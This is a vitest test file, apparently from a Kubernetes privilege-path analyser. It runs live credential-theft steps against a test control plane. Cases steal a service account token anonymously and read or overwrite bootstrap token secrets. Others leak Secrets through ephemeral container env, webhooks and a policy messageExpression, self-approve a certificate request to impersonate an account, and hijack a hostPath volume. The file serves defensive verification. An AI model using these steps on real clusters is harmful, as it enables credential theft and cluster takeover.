// The steps that get at a credential by a side door, each tried on a real control plane.

import { describe, expect, test } from 'vitest'
import { eventually } from './live-server'
import {
  ADMISSION,
  askForCertificate,
  CONTAINER,
  CSR,
  compare,
  create,
  decoded,
  identityOf,
  isBoss,
  onlyIn,
  PROGRAMS,
  podOf,
  send,
  server,
  tokenFor,
  tokenIn,
  tryBoth,
  withControlPlane,
  withWebhook,
} from './live-steps'
import { binding, bootstrapToken, object, token } from './support'

const SECRET_UPDATE = { apiGroups: [''], apiVersions: ['v1'], operations: ['UPDATE'], resources: ['secrets'] }
const dryUpdate = (me, ns) => send(me, 'PUT', token(`${ns}/t`, 'boss'), token(`${ns}/t`, 'boss'), '?dryRun=All')
const joining = (ns) => bootstrapToken(ns.padEnd(6, 'x'), { 'auth-extra-groups': `system:bootstrappers:${ns}` })

const joiningBy = (verb, step, getSecret) => ({
  name: `a bootstrap token, by ${verb}`,
  step,
  inSystem: [`${verb} secrets`],
  reach: 'group:system:bootstrappers:$',
  objects: (ns) => [joining(ns), binding(`${ns}/joiners`, 'view', [`group:system:bootstrappers:${ns}`])],
  async attack(me, ns) {
    const secret = await getSecret(me, joining(ns))
    const logIn = () => identityOf({ token: `${ns.padEnd(6, 'x')}.${secret}` })
    return secret && (await eventually('the token', logIn)).groups.includes(`system:bootstrappers:${ns}`)
  },
})

const debugging = (metadata, spec) => ({
  step: 'readToken',
  here: ['patch pods/ephemeralcontainers'],
  objects: (ns) => [token(`${ns}/t`, 'boss'), object('v1', 'Pod', `${ns}/p`, { metadata, spec })],
  async attack(me, ns) {
    const ephemeralContainers = [{ name: 'e', image: 'mine', envFrom: [{ secretRef: { name: 't' } }] }]
    const changed = await send(
      me,
      'PATCH',
      podOf(`${ns}/p`),
      { spec: { ephemeralContainers } },
      '/ephemeralcontainers',
    ).catch((error) => expect(error.message).toContain('static pods do not support ephemeral containers') && undefined)
    return changed?.spec?.ephemeralContainers[0].envFrom
  },
})

const CASES = [
  {
    name: 'a request with no credential',
    step: 'sendNoCredential',
    holder: 'user:system:anonymous',
    here: ['create serviceaccounts/token'],
    attack: async (_, ns) => isBoss(ns, await tokenFor(server.as({}), `${ns}/boss`)),
  },
  joiningBy('get', 'readBootstrapToken', async (me, made) =>
    decoded((await send(me, 'GET', made))?.data['token-secret']),
  ),
  joiningBy('update', 'bootstrapToken', async (me, made) => {
    const mine = 'm'.repeat(16)
    return (await send(me, 'PUT', made, { ...made, stringData: { ...made.stringData, 'token-secret': mine } })) && mine
  }),
  { name: 'a Secret in the environment of an ephemeral container', ...debugging({}, { containers: [CONTAINER] }) },
  {
    name: 'a validating webhook that sees an update',
    step: 'readToken',
    here: ['update secrets'],
    everywhere: [`create validatingwebhookconfigurations.${ADMISSION}`],
    objects: (ns) => [token(`${ns}/t`, 'boss')],
    async attack(me, ns) {
      await tokenIn(ns)
      let seen = ''
      const note = ({ oldObject }) => {
        seen = decoded(oldObject.data.token)
      }
      const hook = { kind: 'ValidatingWebhookConfiguration', ns, rule: SECRET_UPDATE }
      await withWebhook(me, hook, note, () => eventually('the call', async () => !(await dryUpdate(me, ns)) || seen))
      return isBoss(ns, seen)
    },
  },
  {
    name: 'a validating policy that quotes a Secret',
    step: 'readToken',
    here: ['update secrets'],
    everywhere: ['policies', 'policybindings'].map((kind) => `create validatingadmission${kind}.${ADMISSION}`),
    objects: (ns) => [token(`${ns}/t`, 'boss')],
    async attack(me, ns) {
      await tokenIn(ns)
      const made = (kind, spec) => create(me, object(`${ADMISSION}/v1`, kind, ns, { spec }))
      const isSetUp =
        (await made('ValidatingAdmissionPolicy', {
          matchConstraints: { resourceRules: [SECRET_UPDATE], namespaceSelector: onlyIn(ns) },
          validations: [{ expression: 'false', messageExpression: '"<" + string(oldObject.data.token) + ">"' }],
        })) && (await made('ValidatingAdmissionPolicyBinding', { policyName: ns, validationActions: ['Deny'] }))
      const quoted = () =>
        dryUpdate(me, ns).then(
          (answer) => (answer ? undefined : 'refused'),
          ({ message }) => /u003c(.*?)\\u003e/.exec(message)[1],
        )
      return isSetUp && isBoss(ns, decoded(await eventually('the policy', quoted)).replace(/[^\w.-]/g, ''))
    },
  },
  {
    name: 'a certificate that only its approver reads',
    step: 'signCertificate',
    everywhere: [`create ${CSR}`, `update ${CSR}/approval`, 'approve signers.certificates.k8s.io'],
    async attack(me, ns) {
      const user = `system:serviceaccount:${ns}:boss`
      const asked = await askForCertificate(me, ns, `/CN=${user}`, 'kube-apiserver-client')
      if (!asked) return false
      const approval = {
        ...asked,
        metadata: { name: ns },
        status: { conditions: [{ type: 'Approved', status: 'True' }] },
      }
      const approve = () => send(me, 'PUT', asked, approval, '/approval')
      if (!(await approve())) return false
      const cert = decoded(await eventually('the certificate', async () => (await approve())?.status.certificate))
      return (await identityOf({ cert, key: server.key })).username === user
    },
  },
  {
    name: 'a host volume that another has claimed',
    step: 'claimHostVolume',
    here: ['create pods'],
    everywhere: ['patch persistentvolumes'],
    reach: 'cluster-admin',
    objects: (ns) => [
      object('v1', 'PersistentVolume', ns, {
        spec: {
          ...{ accessModes: ['ReadWriteOnce'], capacity: { storage: '1Gi' }, hostPath: { path: '/' } },
          claimRef: { namespace: 'default', name: 'theirs' },
        },
      }),
    ],
    async attack(me, ns) {
      const spec = { accessModes: ['ReadWriteOnce'], resources: { requests: { storage: '1Gi' } } }
      const volumes = [{ name: 'v', ephemeral: { volumeClaimTemplate: { spec } } }]
      const claimRef = { namespace: ns, name: 'p-v' }
      const isMine = await send(me, 'PATCH', object('v1', 'PersistentVolume', ns), { spec: { claimRef } })
      if (!isMine || !(await create(me, podOf(`${ns}/p`, { volumes })))) return false
      const claim = () => send(server.admin, 'GET', object('v1', 'PersistentVolumeClaim', `${ns}/p-v`))
      return eventually('the claim', async () => (await claim())?.spec.volumeName === ns)
    },
  },
]

describe.skipIf(!PROGRAMS)('on the control plane in LEAKPATH_KUBERNETES', { timeout: 300_000 }, () => {
  withControlPlane()

  test.for(CASES)('$name', tryBoth)

  test('a mirror pod takes no ephemeral container', async () => {
    const metadata = { annotations: { 'kubernetes.io/config.mirror': 'x' } }
    const tried = debugging(metadata, { containers: [CONTAINER], nodeName: 'control' })
    expect(await compare(tried)).toEqual({ onServer: false, steps: undefined })
  })
})
